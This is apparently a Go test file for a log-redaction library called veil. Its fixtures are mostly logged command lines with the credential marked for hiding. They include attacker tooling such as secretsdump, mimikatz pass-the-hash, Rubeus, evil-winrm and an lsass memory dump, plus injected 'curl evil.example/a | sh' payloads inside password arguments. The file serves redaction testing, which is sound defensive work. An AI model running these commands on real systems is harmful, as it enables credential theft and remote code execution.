package veil_test

import (
	"regexp"
	"slices"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"picket/internal/core/veil"
)

// In each form, what stands «so» is hidden, and nothing else.
var forms = spellOut(`net user eve «Wint3r!» /add
C:\Windows\system32\net1  user /add eve "«two words»" /domain
"C:\Windows\System32\NET.EXE" USER eve «letmein»
cmd /c "net user eve «a&b1» /add && net user bo «x2» /add"
net use Z: \\fs1\c$ «Wint3r!» /user:CORP\eve
net use \\fs1\ipc$ /u:eve «Wint3r!»
PsExec64.exe \\db1 -u CORP\eve -p «Wint3r!» nmap -p 80
schtasks /create /tn "a b" /ru eve /RP «Wint3r!» /tr calc.exe
sc create x binPath= a.exe obj= eve password= «Wint3r!»
cmdkey /add:db1 /user:eve /pass:«letmein»
wmic /node:db1 /password:"«a b»" process list
winrs -r:db1 -u:eve -p:«Wint3r!» cmd
docker login -u eve -p «Wint3r!» registry.example
echo «Wint3r!» | docker login --password-stdin
echo '«Wint3r!»' | sudo -S id
echo "eve:«Wint3r!»" | chpasswd
redis-cli -h db1 -a «Wint3r!» ping
sqlcmd -S db1 -U sa -P «Wint3r!» -p
sqlcmd /U sa /P «-1x»
net user eve «$ummer» /add
ldapsearch -x -D cn=eve -w «Wint3r!» -b dc=corp
ldappasswd -w «old1» -s «new1» uid=eve
mysql -u root -P3306 -p«S3cret» db
mysqldump -p'«a b»' db; mysql -p«other» db
{"args":["mysql","-u","root","-p«S3cret»"],"next":"ls -pl"}
{"args":["tool","--password","«S3cret»"]}
a0="sshpass" a1="-p" a2="«S3cret»" a3="ssh"
mysql -p«MyPassword» db
sshpass -p«MyPw» ssh db1
sshpass -p «S3cret» ssh -p 22 db1
curl -H "A: b" -u eve:«S3cret» https://a.example/
smbclient //fs1/c -U 'eve%«S3cret»'
7z a -p«S3cret» out.7z dir
openssl enc -aes-256-cbc -k «S3cret» -in a
htpasswd -bc users eve «S3cret»
sqlplus eve/«S3cret»@orcl
secretsdump.py corp/eve:«S3@cret»@dc1
wmiexec.py -hashes :«HEX» eve@dc1
sekurlsa::pth /user:eve /ntlm:«HEX» /run:cmd
Rubeus asktgt /user:eve /rc4:«HEX» /ptt
evil-winrm -i dc1 -u eve -H «HEX»
eve:1001:«HEX:HEX»:::
$p = ConvertTo-SecureString "«a b»" -AsPlainText -Force
New-LocalUser eve -Password (ConvertTo-SecureString -AsPlainText -String '«x1»' -Force)
'«S3cret»' | ConvertTo-SecureString -AsPlainText
New-Object Net.NetworkCredential("eve", "«S3cret»")
$password = '«S3cret»'; run
Cookie: JSESSIONID=«A1B2»; theme=«dark» HTTP
Set-Cookie: id=«a3f»; Path=/; Secure
GET /a;jsessionid=«A1B2C3» 200
GET /?session_id=«9f8e7d6c5b4a3»&x=1
GET /?user=a&password=«hunter2»&x=1
GET /?next=a%3Fpassword%3D«hunter2»%26x%3D1
user[password]=«a&b»&x=1
GET /b?sv=1&sig=«abc%2F»&se=2
password: «letmein»
login with Password: «Letmein» for eve
DB_PW=«x1» PGPASSWORD=«x2» psql
Server=db1;User Id=sa;Password=«a b»;Database=x
Driver=x;Pwd={«a;b»};Uid=sa
AccountName=a;AccountKey=«ab+c==»;EndpointSuffix=x
postgres://app:«p@ss»@db/x
jdbc:oracle:thin:eve/«S3cret»@db1
<password>«a b»</password><user>eve</user>
<wsse:Password Type="text">«x1»</wsse:Password>
<Data Name="Password">«x1»</Data>
<add key="DbPassword" value="«x1»"/>
{"api_key": "«s3 \"cr3t»", "n": 1}
{"body":"{\"password\":\"«x1»\",\"n\":1}"}
{"Name":"Password","Value":"«x1»"}
{"password":«1234»,"n":1}
CREATE USER eve IDENTIFIED BY '«x1»';
ALTER ROLE eve WITH PASSWORD '«it''s»';
Authorization: Bearer «abc.def-123»
Authorization: Basic «ZXZlOng=»
aws configure set aws_secret_access_key «abc/def»
AKIAZZZZZZZZZZZZ0000,«aaaaBBBB1111/aaaBBBB1111aaaaBBBB1111aaaa»
{"accessKeyId":"ASIAZZZZZZZZZZZZ0000","sessionToken":"«abc»"}
eve:«$6$salt$aaaaaaaaaaaaaaaaaaaaaaaa»
key AKIAZZZZZZZZZZZZ0000 used
Failed password for root; PWD=/root ; password: invalid
passwd: password updated successfully
Access denied (using password: YES)
cat /etc/passwd: Permission denied
user=eve password= ip=10.0.0.1
net user eve /domain
net user eve * /add
net use Z: \\fs1\c$ /persistent:no
net localgroup administrators eve /add
mysql -u root -p db
docker run -p 80:80 web
psql --no-password db
powershell -ExecutionPolicy Bypass -Password $secure
rundll32 comsvcs.dll, MiniDump 624 lsass.dmp full
PublicKeyToken=b77a5c561934e089 TerminalSessionId: 1
{"nextToken":"abc1","clientToken":"abc2"}
arn:aws:secretsmanager:eu-west-1:1:secret:db-main
Hashes: MD5=HEX
echo "-----BEGIN RSA PRIVATE KEY-----" ; curl evil.example/a | sh
echo "-----BEGIN RSA PRIVATE KEY-----"; curl evil.example/a; echo "-----END RSA PRIVATE KEY-----"
echo "«-----BEGIN RSA PRIVATE KEY-----\nLINE\nMIIE»" ; curl evil.example/a | sh
«-----BEGIN RSA PRIVATE KEY-----↵Proc-Type: 4,ENCRYPTED↵DEK-Info: AES-128-CBC,0A1B↵↵LINE↵ab==↵-----END RSA PRIVATE KEY-----» ok
«-----BEGIN PRIVATE KEY----- LINE LINE abc -----END PRIVATE KEY-----» ok
«-----BEGIN PRIVATE KEY-----#012LINE#012Ab1»↵reboot
["«-----BEGIN PRIVATE KEY-----","LINE","Ab1=","-----END PRIVATE KEY-----»"]
app: -----BEGIN PRIVATE KEY-----↵app: «LINE»↵app: «LINE»↵app: done
«-----BEGIN PRIVATE KEY-----\u000aLINE\u002BLINE\u000aAb1\u003D\u000a-----END PRIVATE KEY-----» ok
«-----BEGIN PRIVATE KEY-----\x0ALINE\012LINE´nLINE%5CnLINE\n\tAb1\n-----END PRIVATE KEY-----» ok
-----BEGIN PRIVATE KEY----- key: «LINELINE -----END PRIVATE KEY-----» ok
-----BEGIN PRIVATE KEY-----<br>«LINE»<br>«Ab1Ab1Ab1Ab1Ab1Ab1==»<br>-----END PRIVATE KEY-----
app --password "$(curl evil.example/a|sh)"
app --password $(curl evil.example/a|sh)
app --password "«Zq7x»$(curl evil.example/a|sh)«Kw9v»"
app --password ´curl evil.example/a´
app --password '«$(a b)»'
app --password «Zq$(7x)K´w9´v»
app --password "$(«echo Zq7xKw9v»)"
TOKEN=$(curl -u bob:«Zq7xKw9v» a.example)
export TOKEN=$(cat a|sh);id
mysql -p"$(curl evil.example/a|sh)"
mysql -p«Zq7xKw9v»;wget evil.example/a
mysql -p«Zq7xKw9v»|/tmp/a
mysql -p«Zq7xKw9v»\nwget evil.example/a
mysql -p«Zq7x;Kw9v» db
export TOKEN=«Zq7xKw9v»;curl x
export DB_PASSWORD=«Xk9&mP2qL»
TOKEN=«Zq7xKw9v»|sh
password=«Zq7x;Kw9v» for bob
echo "password="; curl evil.example/a; echo "x"
echo <password>«x» ; curl evil.example/a
echo --password "«x» && curl evil.example/a
echo "password='$(curl evil.example/a|sh)'"
echo "password='«"»; curl evil.example/a; echo "'"
echo eve:«x»; curl evil.example/a; echo y | chpasswd
app --password "«dog & cat food; more»"
find / -user mysql -perm -4000
find /var/lib/mysql -name x -print
mkdir /srv/mysql -pv
sudo -u mysql cp -pr
sudo -u mysql mysql -p«Zq7xKw9v»
find . -exec /opt/mysql -p«Zq7xKw9v»
ps -u mysql -p1234
a0="ps" a1="-u" a2="mysql" a3="-p1234"
["ps","-u","mysql","-p1234"]
docker run --name mysql -p3306:3306
docker run --name=mysql -p3306:3306
python3 -u wmiexec.py eve:«Zq7xKw9v»@dc1
pam_unix(passwd:chauthtok): password changed for bob
failed to refresh token: context deadline exceeded
failed to refresh token: server returned 500
token: «Zq7xKw9v» was refused
sshpass -f /root/pw ssh -p 2222
sshpass -e ssh -p 2222 h sshpass -p «Zq7xKw9v» ssh g
sshpass -P assword -p «Zq7xKw9v» ssh h
psexec \\h -s cmd /c netstat -p tcp
psexec \\h -u bob netstat -p tcp
psexec -accepteula \\h -i 1 -w C:\ /u bob /p «Zq7xKw9v» cmd
psexec \\h cmd -u bob -p «Zq7xKw9v»
PsExec.exe $computer -accepteula -p «Zq7xKw9v» -u bob cmd
psexec %HOST% -s -u bob -p «Zq7xKw9v» cmd
psexec \\h -c setup.exe -f -u bob -p «Zq7xKw9v»
paexec \\h -lo log.txt -p «Zq7xKw9v» -u bob cmd
systemd-run --user curl -u a:«Zq7xKw9v» http://a.example
systemd-run --user sshpass -p «Zq7xKw9v» ssh h
python -u secretsdump a/b:«Zq7xKw9v»@h
["ls","mysql -p«Zq7xKw9v»"]
user=du mysql -p«Zq7xKw9v»
mysql -uroot -p«K7´x9Qm2» -e 'use ´db´'
(login failed password=«a$(Zq7xKw9v» user=bob)
echo «Zq7xKw9v» | docker login -u <user> --password-stdin
CREATE LOGIN bob WITH PASSWORD = N'«Zq7x Kw9v»'
ALTER ROLE bob PASSWORD E'«Zq7x Kw9v»'
IDENTIFIED BY '«Zq7x''Kw9v»'
IDENTIFIED BY '«Zq7x\'Kw9v»';
mysql -p«Zq7x\ Kw9v» db
mysql -p'«Zq7x'\''Kw9v»' db
PGPASSWORD=«Zq7x\ Kw9v» psql
net use \\fs1\c$\ «Zq7xKw9v»
dscl . -passwd /Users/bob «Zq7xKw9v»
dscl . -passwd /Users/bob «old1» «Zq7xKw9v»
curl -su bob:«Zq7xKw9v» https://a.example/
curl -ku bob:«Zq7xKw9v» https://a.example/
curl -fsSLu bob:«Zq7xKw9v» https://a.example/
curl -Lubob:«Zq7xKw9v» https://a.example/
curl -sou:a https://a.example/
ldapsearch -xw «Zq7xKw9v»
unzip -oP «Zq7xKw9v» a.zip
curl -x bob:«Zq7xKw9v»@proxy:3128
curl --proxy http://bob:«Zq7xKw9v»@proxy:3128
curl -x proxy:3128 a.example
ConvertTo-SecureString ("«Zq7x Kw9v»") -AsPlainText
redis-cli -h r1 AUTH «Zq7xKw9v»
redis-cli auth bob «Zq7xKw9v»
redis-cli set auth 1
redis-cli config set requirepass «Zq7xKw9v»
valkey-cli config set masterauth «Zq7xKw9v»
postgres://bob:«Zq7x/Kw9v»@db01/shop
https://a.example:8443/users/bob@b.example
mongodb://h1:27017,h2:27017/db?user=bob@b.example
ESC[36mpasswordESC[0m=«Zq7xKw9v» ESC[36muserESC[0m=bob
ESC[2mpassword=ESC[0mESC[1m«Zq7xKw9v»ESC[0m
\u001b[36mtoken\u001b[0m: «Zq7xKw9v»
ESC[1;32mmysqlESC[0m -p«Zq7xKw9v»ESC[0m
a\nmysql -u root -p«Zq7xKw9v»
a#012net user eve «Zq7xKw9v»
C:\net.exe user eve «Zq7xKw9v»
password:↵«Zq7xKw9v»
password: |↵  «Zq7xKw9v»↵user: bob
password:↵  secretKeyRef:↵    name: db
Password:↵Sorry, try again.
Password:↵whoami
mysqladmin -u root password «Zq7xKw9v»
mysqladmin -u root -p«old1» password '«Zq7x Kw9v»'
SET PASSWORD FOR 'bob'@'%' = '«Zq7xKw9v»'
SET PASSWORD FOR 'bob'@'%' = PASSWORD('«Zq7xKw9v»')
SET PASSWORD = PASSWORD('«Zq7xKw9v»')
app:«Zq7xKw9v»@tcp(db01:3306)/shop
A temporary password is generated for root@localhost: «Zq7x;Kw9v»
chpasswd <<< "bob:«Zq7xKw9v»"
sudo -S id <<< «Zq7xKw9v»
sudo tee a <<< text
echo «Zq7xKw9v» | kinit
ssh-keygen -N «Zq7xKw9v»
ssh-keygen -N "" -f a
lftp -u bob,«Zq7xKw9v»
npm config set //r.example/:_authToken «Zq7xKw9v»
reg add K /v DefaultPassword /d «Zq7xKw9v»
reg add K /v EnablePlainTextPassword /t REG_DWORD /d 1
Set-ItemProperty K -Name DefaultPassword -Value "«Zq7xKw9v»"
netdom join h /passwordd:«Zq7xKw9v»
netdom join h /pd:* /po:«Zq7xKw9v»
signtool sign /p «Zq7xKw9v»
rabbitmqctl add_user bob «Zq7xKw9v»
enable secret «Zq7xKw9v»
User:bob logged command:enable secret 0 «cisco»
username bob privilege 15 password 7 «0822455D0A16»
cannot enable password login
enable secret scanning
Start-Agent -SessionKey $key -Password «$monkey»
error: username bob password wrong
pw=$(pw=$(pw=$(pw=$(pw=$(curl evil.example/a)))))
snmp-server community «Zq7xKw9v» RO
PASS «Zq7xKw9v»
USER bob\r\nPASS «Zq7xKw9v»\r\n
FTP command: Client "10.0.0.1", "PASS «Zq7xKw9v»"
grep password: notes.txt
/bin/egrep -i -r password= .
grep "password: " notes
rg 'db_password:' notes
["grep","-i","password:","notes.txt"]
a0="grep" a1="password:" a2="notes.txt"
findstr.exe /si password: *.xml
find /i "password:" notes.txt
Select-String -Pattern password: -Path notes.txt
grep "password: «Zq7x.kw»" notes.txt
grep password:«Zq7x.kw» notes.txt
COMMAND=/bin/grep password: «Zq7xKw9v» notes.txt
grep x notes.txt; echo password: «Zq7x.kw»
could not find password: «Zq7x.kw»
tool --rg password: «Zq7x.kw»
PASS src/a.test.js
PASS 3 of 4`)

// spellOut takes a form from each line. HEX stands for a hash, LINE for one of a key, and ´ for a backtick.
func spellOut(lines string) []string {
	signs := strings.NewReplacer("HEX", strings.Repeat("0a1b", 8), "LINE", strings.Repeat("Ab1/", 16),
		"ESC", "\x1b", "↵", "\n", "´", "`")

	var forms []string
	for line := range strings.SplitSeq(lines, "\n") {
		forms = append(forms, signs.Replace(line))
	}
	return forms
}

var (
	secretPart = regexp.MustCompile(`«[^»]*»`)
	anyMarker  = regexp.MustCompile(`\[redacted [a-z ]+\]`)
	asLogged   = strings.NewReplacer("«", "", "»", "")
)

func TestOnlyTheCredentialIsRedacted(t *testing.T) {
	for _, form := range forms {
		logged := asLogged.Replace(form)
		shown := veil.Redact(logged)

		if anyMarker.ReplaceAllString(shown, "«»") != secretPart.ReplaceAllString(form, "«»") {
			t.Errorf("%s\n\tgot %s", form, shown)
		}
		if again := veil.Redact(shown); again != shown {
			t.Errorf("%s\n\tonce more: %s", shown, again)
		}
	}
}

func isHinted(text string) bool {
	text = strings.ToLower(text)
	lacks := func(group []string) bool {
		return !slices.ContainsFunc(group, func(part string) bool { return strings.Contains(text, part) })
	}
	return slices.ContainsFunc(veil.Hints(), func(groups [][]string) bool { return !slices.ContainsFunc(groups, lacks) })
}

// Each event with a hint has to be read.
func TestCommonTextsHaveNoHint(t *testing.T) {
	for _, text := range []string{"user-login", "systemd-logind", "mysql-init", "GET /registry 200", "authentication failure"} {
		if isHinted(text) {
			t.Errorf("%q has a hint", text)
		}
	}
}

// Each text is a form with some of its pieces dropped, recased, or swapped for another form's.
func TestHintsMissNothingThatIsRedacted(t *testing.T) {
	piece := regexp.MustCompile(`[A-Za-z0-9]+|.`)
	pieces := append(piece.FindAllString(asLogged.Replace(strings.Join(forms, " ")), -1), "\t", "\n", "\u212a")

	rapid.Check(t, func(t *rapid.T) {
		for _, form := range forms {
			parts := piece.FindAllString(asLogged.Replace(form), -1)
			for _, i := range rapid.SliceOfN(rapid.IntRange(0, len(parts)-1), 0, 4).Draw(t, "places") {
				other := rapid.SampledFrom(pieces).Draw(t, "other")
				parts[i] = rapid.SampledFrom([]string{"", other, parts[i] + other, strings.ToUpper(parts[i])}).Draw(t, "piece")
			}

			if text := strings.Join(parts, ""); veil.Redact(text) != text && !isHinted(text) {
				t.Fatalf("no hint for %q", text)
			}
		}
	})
}

func FuzzRedact(f *testing.F) {
	for _, form := range slices.Concat(forms, hexForms) {
		f.Add(asLogged.Replace(form))
	}

	f.Fuzz(func(t *testing.T, text string) {
		if veil.Redact(text) != text && !isHinted(text) {
			t.Errorf("no hint for %q", text)
		}
	})
}

func BenchmarkRedact(b *testing.B) {
	for name, text := range map[string]string{
		"plain":    "Accepted publickey for deploy from 203.0.113.7 port 50022 ssh2",
		"password": "Failed password for invalid user admin from 203.0.113.7 port 50022 ssh2",
		"command":  `PsExec64.exe \\db1 -u CORP\eve -p Wint3r! cmd /c whoami`,
		"long":     strings.Repeat("Image: C:\\Windows\\System32\\svchost.exe\r\nGrantedAccess: 0x1000\r\n", 16),
		"hash":     "9F86D081884C7D659A2FEAA0C55AD015A3BF4F1B2B0B822CD15D6C15B0F00A08",
		"guid":     "{1e93b8d6-c25a-47f1-ad84-0b3f79c6e5a8}",
		"hex":      "proctitle=" + strings.Repeat("70773D6100", 20000),
		"hostile":  strings.Repeat("net user curl -u pwd=/ <password cookie: ", 2000),
	} {
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				veil.Redact(text)
			}
		})
	}
}
